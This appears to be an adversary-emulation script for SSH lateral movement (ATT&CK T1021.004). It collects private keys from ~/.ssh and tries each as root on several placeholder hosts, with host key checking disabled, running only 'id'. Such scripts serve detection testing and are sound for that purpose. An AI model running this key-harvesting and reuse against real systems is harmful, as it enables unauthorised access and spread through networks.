#!/bin/bash
# T1021.004 each private key found is tried on several hosts.
[ -d /usr/lib/startup ] || exit 2
grep -rl 'PRIVATE KEY' ~/.ssh | head -n 2 | while read -r key; do
  for h in 192.0.2.11 192.0.2.12 192.0.2.13 192.0.2.14; do
    timeout 2 ssh -n -i "$key" -o BatchMode=yes -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null "root@$h" id
  done
done
exit 0
